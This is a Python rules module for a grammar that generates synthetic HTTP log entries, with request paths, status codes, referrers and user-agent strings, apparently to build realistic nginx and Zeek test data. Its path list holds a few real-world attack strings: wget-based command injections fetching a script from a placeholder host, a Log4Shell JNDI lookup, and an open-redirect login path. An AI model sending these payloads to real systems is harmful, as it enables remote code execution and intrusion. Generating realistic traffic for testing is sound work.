"""Rules for HTTP requests, which nginx and Zeek both log."""

from .grammar import Rules

RULES: Rules = {
    "method": ["GET", "GET", "GET", "POST", "HEAD"],
    "status": ["200", "200", "200", "301", "304", "404", "502"],
    "path": [
        "/",
        "/item/$pid",
        "/img/$hex32.png",
        "/api/v2/orders/$pid?since=2024-03-${day}T${clock}Z",
        "/assets/jquery-3.7.1.min.js",
        "/assets/app-$in_name.min.js",
        "/wp-content/plugins/shop/style.css?ver=$version",
        "/download/v$version/setup.exe",
        "/lookup/$ip",
        "/whois?ip=$ip&format=json",
        "/shell?cd+/tmp;wget+http://$v4:$port/a.sh",
        "/?q=${jndi:ldap://$v4:1389/a}",
        "/shell?cd%20/tmp;wget%20$v4/jaws",
        "/login?next=http%3A%2F%2F$v4%2Fadmin",
        "/app.js?v=$version",
    ],
    "referrer": ["-", "-", "https://$host/", "https://$host/item/$pid", "http://$own4:80/"],
    "host_header": ["$host", "$host", "$own4", "$own4:443", "[$own6]"],
    "webkit": ["AppleWebKit/537.36 (KHTML, like Gecko)"],
    "chrome": ["Mozilla/5.0 ($platform) $webkit Chrome/$browser_version Safari/537.36"],
    "platform": ["Windows NT 10.0; Win64; x64", "Macintosh; Intel Mac OS X 10_15_7", "X11; Linux"],
    "iphone": [
        (
            "Mozilla/5.0 (iPhone; CPU iPhone OS 17_$digit like Mac OS X) AppleWebKit/605.1.15 "
            "(KHTML, like Gecko)"
        )
    ],
    "agent": [
        "$chrome",
        "$chrome",
        "$chrome Edg/$browser_version",
        "$chrome OPR/$browser_version",
        "$chrome AVG/$browser_version",
        "$chrome XiaoMi/MiuiBrowser/$version",
        "$chrome YaBrowser/$version Yowser/2.5",
        "Mozilla/5.0 (Linux; Android 10; K) $webkit Chrome/$browser_version Mobile Safari/537.36",
        (
            "Mozilla/5.0 (Linux; Android 13; SM-A536B Build/TP1A.220624.014; wv) $webkit "
            "Version/4.0 Chrome/122.0.6261.$small Mobile Safari/537.36 [FB_IAB/FB4A;FBAV/$version;]"
        ),
        "$iphone Version/17.$digit Mobile/15E148 Safari/604.1",
        "$iphone Mobile/15E148 Instagram $in_name.$small (iPhone14,5; iOS 17_3; en_US)",
        "Mozilla/5.0 (X11; Linux x86_64; rv:128.0) Gecko/20100101 Firefox/128.0",
        (
            "Mozilla/5.0 (Windows; U; Windows NT 5.1; en-US; rv:$version) Gecko/20080404 "
            "Firefox/$version"
        ),
        "Mozilla/4.0 (compatible; MSIE 8.0; Windows NT 6.1; .NET CLR 3.5.30729; .NET4.0C)",
        "Mozilla/5.0 (compatible; Googlebot/2.1; +http://www.google.com/bot.html)",
        "Apache-HttpClient/4.5.14 (Java/$version)",
        "VLC/$version LibVLC/$version",
        "curl/8.$digit.0",
        "python-requests/2.31.0",
    ],
}
